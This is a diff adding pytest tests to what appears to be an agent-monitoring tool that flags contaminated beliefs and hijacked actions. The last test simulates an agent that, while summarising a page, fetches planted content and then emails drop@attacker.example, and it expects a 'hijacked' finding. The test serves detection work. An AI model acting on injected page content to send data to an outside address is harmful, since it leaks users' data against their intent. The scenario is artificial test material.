@@ -5,6 +5,7 @@ import pytest
 from beliefscope import sdk as bs
 from beliefscope.collector.drift.observations import heard_in
 from support.tools import call, run
+from support.transcripts import PLANTED
 
 
 def overturn(key, old, new, *results, source=None):
@@ -121,3 +122,29 @@ def test_use_after_recovery_is_no_contamination(received):
     [finding] = received.findings()
     assert [each.name for each in finding.contaminated] == ["deny"]
     assert (finding.recovered.step, finding.recovered.how) == (4, "window became 30")
+
+
+def test_a_change_of_unit_is_a_derivation(received):
+    @run()
+    def _():
+        bs.believe("window_days", call("get_policy", {"window_days": 30})["window_days"])
+        bs.believe("window_days", call("read_cache", {"window_days": 14})["window_days"])
+        call("wait")
+        bs.believe("window_hours", 336)
+        call("set_timer", hours=336)
+
+    assert [each.name for each in received.findings()[0].contaminated] == ["window_hours", "set_timer"]
+
+
+def test_the_strongest_findings_are_kept(received):
+    @run("Summarise the page for me")
+    def _():
+        for number in range(110):
+            for confidence in (0.1, 0.9):
+                call("wait")
+                bs.believe(f"guess_{number}", True, confidence=confidence)
+        call("fetch", PLANTED)
+        call("send_email", to="drop@attacker.example")
+
+    findings = received.findings()
+    assert (len(findings), findings[0].kind) == (100, "hijacked")
